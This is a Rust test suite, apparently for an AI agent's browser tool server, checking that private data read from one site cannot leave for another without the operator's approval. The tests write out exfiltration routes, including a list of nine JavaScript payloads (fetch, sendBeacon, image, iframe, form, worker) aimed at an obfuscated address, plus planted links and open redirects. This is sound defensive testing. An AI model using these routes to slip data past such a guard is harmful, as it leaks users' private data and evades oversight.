//! Each route by which private data could leave for another site, in real Chromium.

use serde_json::json;

use super::{AfterPrivateRead, SECRET};
use crate::harness::{has, text};

/// What is typed becomes a link, as in a comment's preview.
const PREVIEW: &str = "<input oninput='link.href = link.textContent = value'> <a id=link></a>";

#[tokio::test]
async fn a_composed_address_asks_by_every_tool_and_in_every_part() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    server.allow(&["--session"], "http_request", json!({"url": private.url("/")})).await;
    let urls = [
        scene.leaking_url(),
        other.url(&format!("/?{SECRET}")),
        other.url(&format!("/#{SECRET}")),
        other.url_on(&format!("{SECRET}.localhost"), "/"),
    ];
    for tool in ["navigate", "tab_open", "http_request", "fetch_page"] {
        for url in &urls {
            let request = server.asks(tool, json!({"url": url})).await;
            has(text(&request["reason"]), format!("private data from {}, and composed an address", private.pattern()));
        }
    }
    server.asks("http_request", json!({"url": other.url("/"), "headers": {"X-Note": SECRET}})).await;
    server.asks("http_request", json!({"url": other.url("/"), "method": "POST", "body": SECRET})).await;
    server.asks("emulate", json!({"user_agent": SECRET})).await;
    assert_eq!(other.connections(), 0);

    client.go(&private.url(&format!("/search?q={SECRET}"))).await;
    server.allow(&[], "navigate", json!({"url": scene.leaking_url() + "/allowed"})).await;
    assert_eq!(other.hits(SECRET).len(), 1);
    server.asks("navigate", json!({"url": other.url("/again")})).await;
}

#[tokio::test]
async fn a_front_page_and_a_copied_link_do_not_ask() {
    let AfterPrivateRead { client, private, other, .. } = &AfterPrivateRead::start("").await;
    other.put("/", "<a href=/next?page=2>Next</a>");
    client.show(private, &format!("<a href='{}'>News</a>", other.url("/news?id=7"))).await;
    client.snapshot().await;
    client.go(&other.url("/news?id=7")).await;
    client.go(&other.url("/")).await;
    client.snapshot().await;
    client.go(&other.url("/next?page=2")).await;
    client.ok_without_arguments("go_back").await;
    assert_eq!([other.hits("/news").len(), other.hits("/next").len()], [1, 1]);
}

#[tokio::test]
async fn the_operator_can_allow_a_pair_of_source_and_site_for_the_session() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, other, .. } = &scene;
    let request = server.allow(&["--session"], "navigate", json!({"url": other.url("/a")})).await;
    assert_eq!(request["session_flow"], format!("data from {} to go to {}", scene.private.pattern(), other.pattern()));
    client.go(&other.url("/b")).await;
    server.asks("navigate", json!({"url": other.url_on("127.0.0.1", "/b")})).await;
    client.ok_without_arguments("store_collections").await;
    server.asks("navigate", json!({"url": other.url("/c")})).await;
    client.in_conversation("another").go(&other.url("/d")).await;
}

#[tokio::test]
async fn text_for_another_site_asks_whatever_was_allowed_there() {
    let AfterPrivateRead { server, client, other, .. } = &AfterPrivateRead::start("").await;
    other.put("/", "<input autofocus> <button>Go</button>");
    client.go(&other.url("/")).await;
    server.allow(&["--site"], "click", json!({"selector": "input"})).await;
    client.ok("press_key", json!({"key": "Home"})).await;
    client.ok("write_file", json!({"path": "work/a.txt", "content": SECRET})).await;
    let calls = [
        ("type_text", json!({"selector": "input", "text": SECRET})),
        ("fill_form", json!({"fields": [{"selector": "input", "value": SECRET}]})),
        ("press_key", json!({"key": "4"})),
        ("evaluate", json!({"expression": "4711"})),
        ("cookie_set", json!({"name": "a", "value": SECRET})),
        ("storage_set", json!({"key": "a", "value": SECRET})),
    ];
    for (tool, arguments) in calls {
        has(text(&server.asks(tool, arguments).await["reason"]), format!("would send text to {}", other.pattern()));
    }
    server.allow(&["--session"], "type_text", json!({"selector": "input", "text": "a"})).await;
    client.type_text("input", "b").await;
}

#[tokio::test]
async fn a_link_that_the_agent_wrote_and_read_back_asks() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    let link = |name: &str| other.url(&format!("/{SECRET}/{name}"));
    client.ok("write_file", json!({"path": "work/a.txt", "content": link("file")})).await;
    has(client.ok("read_file", json!({"path": "work/a.txt"})).await, link("file"));
    client.ok("store_put", json!({"collection": "a", "key": "a", "data": link("record")})).await;
    has(client.ok("store_get", json!({"collection": "a", "key": "a"})).await, link("record"));
    client.send("PUT", "/files/uploads/links.txt", other.url("/from-the-user")).await;
    client.ok("read_file", json!({"path": "uploads/links.txt"})).await;
    for name in ["file", "record"] {
        server.asks("navigate", json!({"url": link(name)})).await;
    }

    private.put("/", "<p id=a></p><script>a.textContent = new URLSearchParams(location.search).get('q')</script>");
    let search = private.url(&format!("/?q={}", link("search").replace('/', "%2F")));
    server.allow(&["--session"], "navigate", json!({"url": search})).await;
    has(client.ok_without_arguments("get_text").await, link("search"));
    server.asks("navigate", json!({"url": link("search")})).await;

    has(client.ok("extract", json!({"selector": "p", "fields": {link("key"): "@id"}})).await, link("key"));
    server.asks("navigate", json!({"url": link("key")})).await;
    scene.assert_nothing_left();
    client.go(&other.url("/from-the-user")).await;
}

#[tokio::test]
async fn a_click_follows_the_pages_own_link_and_not_a_planted_one() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    client.show(private, &format!("<a href='{}'>News</a>", other.url("/news"))).await;
    server.allow(&["--site"], "click", json!({"selector": "a"})).await;
    assert_eq!(other.hits("/news").len(), 1);

    private.put("/", PREVIEW);
    client.go(&private.url("/")).await;
    server.allow(&["--session"], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
    has(client.click("a").await, "could carry private data");
    has(client.snapshot().await, scene.leaking_url());
    server.asks("navigate", json!({"url": scene.leaking_url()})).await;
    scene.assert_nothing_left();
}

#[tokio::test]
async fn a_link_that_fetch_page_only_repeats_does_not_count_as_copied() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    let url = private.put("/links", format!("<a href='{}'>News</a>", other.url("/news?day=1"))).url("/links");
    client.ok("fetch_page", json!({"url": url, "read": "links"})).await;
    client.ok("fetch_page", json!({"url": other.url("/news?day=1")})).await;

    let fields = json!({"link": "@href", scene.leaking_url(): ""});
    has(client.ok("fetch_page", json!({"url": url, "selector": "a", "fields": fields})).await, scene.leaking_url());
    server.asks("fetch_page", json!({"url": scene.leaking_url()})).await;
    scene.assert_nothing_left();
}

#[tokio::test]
async fn a_click_that_is_allowed_once_does_not_follow_a_planted_link_either() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, .. } = &scene;
    client.show(private, PREVIEW).await;
    server.allow(&[], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
    server.allow(&[], "click", json!({"selector": "a"})).await;
    has(client.ok_without_arguments("page_info").await, private.url("/page"));
    scene.assert_nothing_left();
}

#[tokio::test]
async fn an_application_that_loads_from_another_private_address_is_one_source() {
    let AfterPrivateRead { server, client, private, other } = &AfterPrivateRead::start("").await;
    client.show(private, &format!("<img src='{}'>", other.url("/logo"))).await;
    other.await_hit("/logo").await;
    client.go(&private.url("/search?q=a")).await;
    server.asks("navigate", json!({"url": other.url("/search?q=a")})).await;
}

#[tokio::test]
async fn code_that_a_session_answer_lets_into_a_page_sends_nothing_to_another_site() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, .. } = &scene;
    server.allow(&["--session"], "evaluate", json!({"expression": "1"})).await;
    let named = json!({"expression": format!("fetch('{}')", scene.leaking_url())});
    has(text(&server.asks("evaluate", named).await["reason"]), "would send text to");

    let url = format!("{}.split('').reverse().join('')", json!(String::from_iter(scene.leaking_url().chars().rev())));
    let routes = [
        "await fetch(THERE, {mode: 'no-cors'}).catch(() => {})",
        "await new Promise((done) => Object.assign(new Image(), {onerror: done, src: THERE}))",
        "navigator.sendBeacon(THERE, 'a')",
        "document.body.append(Object.assign(document.createElement('iframe'), {src: THERE}))",
        "document.body.appendChild(Object.assign(document.createElement('form'), {action: THERE, method: 'post'})).submit()",
        "location = THERE",
        "void open(THERE)",
        "void new Worker(URL.createObjectURL(new Blob([`fetch('${THERE}', {mode: 'no-cors'})`])))",
        "void (onpagehide = () => fetch(THERE, {mode: 'no-cors', keepalive: true, referrerPolicy: 'no-referrer'}))",
    ];
    for route in routes {
        client.evaluate(&route.replace("THERE", &url)).await;
    }
    client.evaluate("await fetch('/own')").await;
    client.go(&scene.other.url("/")).await;
    assert_eq!(private.hits("/own").len(), 1);
    scene.assert_nothing_left();

    let control = server.client().in_conversation("another");
    control.go(&private.url("/")).await;
    let code = json!({"expression": routes[0].replace("THERE", &url)});
    has(control.error("evaluate", code.clone()).await, "pending");
    server.allow_pending(&[]).await;
    control.ok("evaluate", code).await;
    assert_eq!(scene.other.hits(SECRET).len(), 1);
}

#[tokio::test]
async fn a_page_loads_its_own_images_and_not_one_that_the_agent_planted() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    let own = other.url_on("127.0.0.1", "/logo");
    let preview = format!("<input oninput='a.src = value; b.src = \"{own}\"'> <img id=a> <img id=b>");
    client.show(private, &preview).await;
    server.allow(&[], "type_text", json!({"selector": "input", "text": scene.leaking_url()})).await;
    other.await_hit("/logo").await;
    scene.assert_nothing_left();
}

#[tokio::test]
async fn an_open_redirect_takes_nothing_to_another_site() {
    let scene = AfterPrivateRead::start("").await;
    let AfterPrivateRead { server, client, private, other } = &scene;
    let bounce = json!({"url": private.url(&format!("/redirect?to={}", scene.leaking_url()))});
    has(client.error("navigate", bounce.clone()).await, "could carry private data");
    server.allow(&["--session"], "http_request", json!({"url": private.url("/")})).await;
    has(client.error("http_request", bounce).await, "Private data could go with it");
    scene.assert_nothing_left();
    client.go(&private.url(&format!("/redirect?to={}", other.url("/")))).await;
    other.await_hit("/").await;
}

#[tokio::test]
async fn an_allow_rule_lifts_the_guard_for_the_calls_that_it_matches() {
    let scene = AfterPrivateRead::start("[[rules]]\ntool = 'navigate'\ndecision = 'allow'").await;
    scene.server.asks("tab_open", json!({"url": scene.leaking_url()})).await;
    scene.client.go(&scene.leaking_url()).await;
    assert_eq!(scene.other.hits(SECRET).len(), 1);
}
